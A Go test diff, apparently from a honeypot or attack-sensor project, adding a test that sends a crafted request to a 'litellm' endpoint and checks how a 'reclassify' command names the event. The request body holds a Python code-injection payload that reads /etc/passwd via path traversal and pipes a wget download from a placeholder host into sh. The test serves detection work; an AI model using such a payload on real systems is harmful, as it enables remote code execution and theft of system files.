@@ -102,6 +102,18 @@ func TestWhatRanReachesTheCollectorAndOutlastsReclassify(t *testing.T) {
 	}
 }
 
+func TestReclassifyNamesEventsAsTheSensorDid(t *testing.T) {
+	t.Parallel()
+	s := startSensor(t, t.TempDir(), nil)
+	sendEveryActivity(s)
+	// The path and the shell inside this escape do not make it an attack on another product.
+	s.visitor("192.0.2.8").send("POST", "litellm", "/run", `{"code": `+
+		quote(`__import__("os").system("cat ../../../../etc/passwd; wget http://192.0.2.9/a | sh")`)+`}`)
+	if out := stdoutOf(t, binary, "reclassify", "--json", "--data", s.data); !strings.Contains(out, `"named_events":0`) {
+		t.Error(out)
+	}
+}
+
 // namesItsEvents has reclassify name what the release stored.
 func (r released) namesItsEvents(t *testing.T) {
 	s := startProgram(t, r.binary, t.TempDir(), nil)
